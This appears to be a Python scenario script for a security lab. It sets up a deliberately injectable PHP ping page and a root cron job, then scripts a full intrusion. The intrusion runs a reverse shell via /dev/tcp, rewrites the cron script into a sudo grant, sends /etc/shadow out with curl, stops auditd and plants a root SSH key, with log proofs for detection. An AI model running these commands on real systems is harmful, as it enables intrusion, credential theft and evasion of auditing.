"""A page that pings a host is given a command. The shell that calls back edits a script that root's cron runs."""

from lab import routine
from lab.host import NEIGHBOURS, Host, Login
from lab.terminal import Terminal

DANA = Login("dana", "10.20.2.50", "quartz-Meadow-17", "dana@noc")
LUIS = Login("luis", "10.20.2.63", "Harbor.pine.44", "luis@noc")

INTRUDER = "198.51.100.213"
CALLBACK = "203.0.113.19"
SITE = "/var/www/netops"
REPORT = "/opt/netops/usage-report.sh"

PING = """
    <?php
    $target = $_GET['target'] ?? 'localhost';
    echo '<pre>', htmlspecialchars(shell_exec("ping -c 1 -W 1 $target") ?? ''), '</pre>';
"""


def play(host: Host) -> None:
    host.install("lookingglass", "America/Chicago")
    routine.php_site(host, SITE, "Looking glass")
    host.add_account(DANA, "sudo,adm")
    host.add_account(LUIS, "sudo,adm")
    host.write(f"{SITE}/ping.php", PING)
    host.write(REPORT, "#!/bin/bash\nwc -l /var/log/nginx/access.log > /opt/netops/usage.txt\n", "755")
    host.write("/etc/cron.d/netops", f"*/5 * * * * root {REPORT}\n")
    host.boot()

    pings = [f"/ping.php?target={address}" for address in NEIGHBOURS.values()]
    host.at(0, "09:30")
    routine.rounds(host, LUIS, f"sudo chown -R www-data: /opt/netops {SITE}")
    for day, administrator in enumerate([DANA, LUIS, DANA], start=1):
        host.at(day, "10:12")
        routine.visitors(host, *pings)
        host.await_jobs(5)
        host.at(day, "15:45")
        routine.rounds(host, administrator, "cat /opt/netops/usage.txt")
    host.at(3, "19:26")
    routine.web_scan(host, "192.0.2.118")

    host.at(4, "11:51")
    routine.visit(host, INTRUDER, "/", "/ping.php", "/ping.php?target=127.0.0.1")
    _stay(host, _get_root(host))
    routine.visitors(host, *pings)
    routine.rounds(host, LUIS)


def _inject(host: Host, command: str) -> None:
    routine.request(host, INTRUDER, "/ping.php", "-G", "--data-urlencode", f"target=127.0.0.1;{command}")


def _get_root(host: Host) -> Terminal:
    with host.step(
        "Injects commands through ping.php",
        INTRUDER,
        proof="grep -a 'comm=\"whoami\"' /var/log/audit/audit.log",
    ):
        _inject(host, "whoami")
        _inject(host, "which python3 nc curl")
    shell = host.listen(CALLBACK, 443)
    with host.step(
        "Has a shell call back",
        f"{CALLBACK}/443",
        f"{CALLBACK}:443",
        proof=f"ss -tn | grep {CALLBACK}:443",
        lasting=True,
    ):
        _inject(host, f"setsid bash -c 'bash -i >& /dev/tcp/{CALLBACK}/443 0>&1' >/dev/null 2>&1 &")
        shell.wait()
    with host.step(
        "Searches for a way to root",
        ("-perm", "-4000"),
        "-writable",
        proof="grep -a '\"-writable\"' /var/log/audit/audit.log",
    ):
        shell.run("""
            find /usr/bin /usr/sbin -perm -4000 -type f 2>/dev/null
            cat /etc/cron.d/*
            find /opt /etc -writable -type f 2>/dev/null
        """)
    with host.step(
        "Edits root's job so that it grants sudo to www-data",
        "usage-report.sh",
        "zz-web",
        proof="grep www-data /etc/sudoers.d/zz-web",
        lasting=True,
    ):
        shell.run(f"""echo 'echo "www-data ALL=(ALL) NOPASSWD:ALL" > /etc/sudoers.d/zz-web' >> {REPORT}""")
        host.await_jobs(5)
    with host.step(
        "Opens a root shell",
        ("www-data", "COMMAND=/usr/bin/bash"),
        ("sudo", "bash -i", "www-data"),
        proof="grep 'www-data.*COMMAND=/usr/bin/bash' /var/log/auth.log",
    ):
        shell.run("sudo bash -i")
    return shell


def _stay(host: Host, shell: Terminal) -> None:
    shell.run("unset HISTFILE")
    with host.step(
        "Sends the password hashes out",
        "/etc/shadow",
        proof="grep dana $OUTSIDE/tmp/received/s",
    ):
        shell.run(f"curl -s --data-binary @/etc/shadow http://{CALLBACK}:8000/s")
    with host.step(
        "Stops auditd",
        ("stop", "auditd"),
        "DAEMON_END",
        ("auditctl", "-e"),
        proof="! pgrep -x auditd",
    ):
        shell.run("auditctl -e 0; systemctl stop auditd")
    with host.step(
        "Adds a key for root",
        "/root/.ssh/authorized_keys",
        "ops@jump",
        proof="grep ops@jump /root/.ssh/authorized_keys",
    ):
        shell.run(f"mkdir -p /root/.ssh; echo '{host.public_key('ops@jump')}' >> /root/.ssh/authorized_keys")
    with host.step(
        "Logs in as root with that key",
        ("Accepted publickey for root", CALLBACK),
        proof="grep 'Accepted publickey for root' /var/log/auth.log",
    ):
        host.ssh_command(Login("root", CALLBACK, key="ops@jump"), "id")
